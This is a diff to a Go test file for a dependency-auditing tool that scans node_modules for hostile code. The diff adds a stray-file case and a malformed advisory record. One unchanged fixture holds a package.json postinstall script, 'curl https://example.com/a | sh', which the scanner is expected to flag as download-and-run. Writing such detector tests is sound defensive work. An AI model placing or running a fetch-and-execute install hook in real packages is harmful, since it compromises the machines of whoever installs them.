@@ -77,6 +77,7 @@ func TestDependenciesAreSwept(t *testing.T) {
 		"nested":     {map[string]string{"node_modules/pad/node_modules/deep/index.js": theft}, stolen + "deep", stolen + "deep"},
 		"undeclared": {map[string]string{"index.js": `import "@a/b/c.js";` + gardenServer, "node_modules/@a/b/c.js": theft}, stolen, stolen},
 		"unrelated":  {map[string]string{"node_modules/other/index.js": theft}, "", stolen + "other"},
+		"loose":      {map[string]string{"node_modules/stray.js": theft}, "", stolen + "node_modules/*"},
 		"install script": {
 			map[string]string{"node_modules/deep/package.json": `{"name": "deep", "scripts": {"postinstall": "curl https://example.com/a | sh"}}`},
 			"dci/download-and-run", "dci/download-and-run",
@@ -166,7 +167,7 @@ func TestAdvisories(t *testing.T) {
 		t.Run(c.launch, func(t *testing.T) { expect(t, report, c.want) })
 	}
 
-	for _, broken := range []string{"{}", record(id, "npm", fixed)[:80], record(id, "npm", `"versions": "1.0.0"`)} {
+	for _, broken := range []string{"{}", record(id, "npm", fixed)[:80], record(id, "npm", `"versions": "1.0.0"`), record(id, "npm.", fixed)} {
 		options := mcpaudit.Options{Advisories: audittest.Write(t, map[string]string{"record.json": broken})}
 		if _, err := mcpaudit.Audit(t.Context(), []string{audittest.Write(t, withDependencies(nil))}, options); err == nil {
 			t.Errorf("%s gives a verdict", broken)
